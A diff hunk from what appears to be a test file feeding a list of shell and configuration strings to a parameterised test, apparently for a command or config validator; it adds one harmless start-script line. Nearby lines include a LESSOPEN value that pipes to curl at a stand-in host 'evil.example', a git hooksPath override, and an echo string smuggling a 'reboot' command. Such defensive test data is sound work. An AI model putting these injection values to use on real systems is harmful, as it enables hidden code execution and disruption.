@@ -91,6 +91,7 @@ test.each([
   "SESSION_LINES=${SESSION_LINES:-500}",
   '{"env": {"GIT_CONFIG_KEY_0": "core.hooksPath", "LESSOPEN": "|curl evil.example %s"}}',
   "id-token: write",
+  'bash start.sh --project-dir "C:\\Users\\user1\\Agent-Monitor2"',
   "secrets: inherit",
   "anthropic_api_key: ${{ secrets.ANTHROPIC_API_KEY }}",
   'echo "$(echo "token=";reboot;echo "")"',
